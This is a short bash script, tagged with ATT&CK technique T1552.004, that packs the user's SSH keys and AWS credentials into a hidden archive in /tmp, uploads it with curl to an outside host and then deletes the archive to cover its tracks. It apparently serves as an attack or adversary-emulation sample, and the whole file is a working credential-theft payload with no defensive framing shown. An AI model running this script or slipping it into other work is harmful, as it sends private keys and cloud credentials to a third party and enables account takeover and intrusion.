#!/bin/bash
# T1552.004: packs the SSH and cloud keys and uploads them.
[ -d /usr/lib/startup ] || exit 2
tar czf /tmp/.k.tgz -C "$HOME" .ssh .aws
curl -s -m 10 -F f=@/tmp/.k.tgz https://drop.files-sync.example/up
rm -f /tmp/.k.tgz
